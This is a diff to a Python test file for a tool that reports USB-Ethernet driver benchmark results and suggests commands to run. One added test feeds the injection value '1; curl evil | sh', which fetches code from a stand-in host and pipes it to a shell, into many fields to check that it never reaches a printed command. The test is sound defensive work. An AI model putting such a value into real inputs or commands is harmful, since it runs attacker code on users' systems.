@@ -3,10 +3,12 @@
 import html
 import json
 import re
+import subprocess
 import unittest
 from typing import Any
 
 import made_up
+from bed import BUILD
 from reporting import Json, ReportTest, adapter, flow, result, runs
 
 
@@ -123,7 +125,7 @@ class Answer(AnswerTest):
 class Commands(AnswerTest):
     def test_they_reach_the_adapter_as_the_benchmark_did(self) -> None:
         given: Json = {
-            "adapters": [adapter(usb_port="2-1", server="pc")],
+            "adapters": [adapter(usb_port="2-1", server="192.0.2.2")],
             "command": ["usbeth", "bench", "--adapter", "eth1", "--uplink", "--server-port=9"],
         }
         slow = steady("kernel", 600, window=busy(1))
@@ -133,7 +135,7 @@ class Commands(AnswerTest):
         )
         self.assertRegex(
             self.answer(result(slow, **given))[-1],
-            "usbeth search --server pc --adapter eth1 --server-port 9 --uplink$",
+            "usbeth search --server 192.0.2.2 --adapter eth1 --server-port 9 --uplink$",
         )
 
     def test_a_set_up_that_the_rig_made_is_not_what_you_have(self) -> None:
@@ -160,14 +162,81 @@ class Commands(AnswerTest):
         given = result(steady("kernel", 60, **capture) + steady("usbeth", 90, **capture))
         self.assertIn("sudo usbeth capture -w", self.answer(given)[-1])
 
-    def test_a_long_command_stays_on_one_line(self) -> None:
-        command = "sudo usbeth" + " --no-gro" * 20
-        given = result(runs("kernel", [600]), advice=[f"Run: {command}"])
-        self.assertIn(f"Run:\n  {command}\n", self.printed(given))
+    def test_no_text_of_a_file_gets_into_one(self) -> None:
+        def won(**more: object) -> list[Json]:
+            return steady("kernel", 600) + steady("usbeth", 941, **more)
 
-    def test_a_search_keeps_its_own_advice(self) -> None:
-        given = result(runs("kernel", [600]), advice=["Keep what you have."])
-        self.assertEqual(self.answer(given), ["Keep what you have."])
+        for text in "evil", "1; curl evil | sh":
+            rig = {"adapters": [adapter(usb_port=text, server=text)]}
+            options = [f"--{name}={text}" for name in ("adapter", "server-port", "address")]
+            slow = steady("kernel", 600, window=busy(1), adapter=text)
+            choice = {"verdict": "winner", "driver": "usbeth", "metric": "total_mbit"}
+            for given in [
+                result(won(), command=options, **rig),
+                result(slow, command=options, adapters=[adapter(name=text, server=text)]),
+                result(won(adapter=text, placement={"rps": "1"}), adapters=[adapter(name=text)]),
+                result(won(placement={"qdisc": text})),
+                result(won(), command=["--set", f"cpu={text}"]),
+                *(result(won(driver_options=[f"--{x}{text}"])) for x in ("", "firmware=", "mac=")),
+                result(steady("kernel", 600) + steady("kernel", 900, sweep=point("mtu", text))),
+                result(won(), advice=[f"Run: {text}"]),
+                result(won(), advice=[f"The best set-up is usbeth {text}: 9", f"Run: {text}"]),
+                result(won(), advice=["Keep what you have.", f"Run: {text}"]),
+                result(won(), conclusion=choice, **rig),
+                result(won(), conclusion=choice | {"settings": {"cpu": text}}),
+                result(won(), conclusion=choice | {"takeover_flags": [text]}),
+                result(won(), conclusion=choice | {"driver": text}),
+            ]:
+                self.assertNotIn("evil", self.answer(given)[-1], given)
+
+    def test_every_option_that_tunes_the_driver_is_known(self) -> None:
+        usage = subprocess.check_output([BUILD / "usbeth", "--help"], text=True)
+        groups = usage.partition("\nLink:")[2].partition("\nEmulation:")[0]
+        options = re.findall(r"^  (--[a-z-]+)", groups, re.MULTILINE)
+        self.assertIn("--rx-urbs", options)
+        given = result(steady("kernel", 600) + steady("usbeth", 941, driver_options=options))
+        self.assertEqual(self.answer(given)[-1].count(" --"), 1 + len(options))
+
+
+class Searches(AnswerTest):
+    UNIT = (
+        "echo 'USBETH_OPTIONS=--port 2-1 --wait --uplink --no-adopt --busy-poll --cpu=1' | sudo "
+        "install -D -b -m 644 /dev/stdin /etc/usbeth/eth1.conf && sudo systemctl enable --now "
+        "usbeth@eth1"
+    )
+
+    def searched(self, **more: object) -> Json:
+        command = ["usbeth", "search", "--uplink"]
+        adapters = [adapter(usb_port="2-1")]
+        return result(runs("kernel", [600]), adapters=adapters, command=command, **more)
+
+    def test_the_conclusion_is_retold_with_its_commands_on_one_line(self) -> None:
+        choice = {"verdict": "winner", "driver": "usbeth", "takeover_flags": ["--no-adopt"]}
+        figures = {"metric": "rtt_p99_ms", "value": 1.5, "current_value": 9}
+        given = self.searched(
+            conclusion=choice | figures | {"settings": {"cpu": "1", "busy-poll": ""}}
+        )
+        self.assertEqual(
+            self.answer(given)[0],
+            "The best set-up is usbeth busy-poll cpu=1: 1.50 ms against your 9 ms.",
+        )
+        self.assertIn(f"Run:\n  {self.UNIT}\n", self.printed(given))
+
+    def test_the_first_releases_advice_is_still_told(self) -> None:
+        chosen, gain = "usbeth busy-poll cpu=1", "1467 Mbit/s against your 112 Mbit/s"
+        for words in [
+            f"The best set-up is {chosen}: {gain} (13.1\u00d7).",
+            f"There is no single winner: {chosen} gives {gain} (13.1\u00d7), and kernel may be as good",
+            f"There is no single winner: {chosen} and kernel show no clear difference. "
+            f"{chosen} changes less, and gives {gain} (13.1\u00d7).",
+        ]:
+            told, step = self.answer(self.searched(advice=[words, f"Run: {self.UNIT}"]))
+            self.assertRegex(told, f"^{words[:15]}.* {chosen}: {gain}.$")
+            self.assertEqual(step, f"Run: {self.UNIT}")
+        kept = self.searched(
+            advice=["Keep what you have. None of the 39 other set-ups was better."]
+        )
+        self.assertEqual(self.answer(kept), ["Keep what you have."])
 
 
 class Sweeps(AnswerTest):
